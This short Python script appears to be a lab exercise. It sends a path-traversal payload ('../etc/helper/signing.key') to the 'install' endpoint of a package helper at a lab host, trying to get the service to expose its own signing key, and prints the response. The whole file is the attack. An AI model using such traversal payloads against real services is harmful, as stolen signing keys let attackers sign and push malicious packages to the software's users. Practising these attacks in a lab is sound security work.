from urllib.request import urlopen

print('attempt: ask the package helper to "install" its own signing key')
reply = urlopen("http://helper.lab.test/install", b"../etc/helper/signing.key", timeout=15)
print("done:", reply.read().decode())
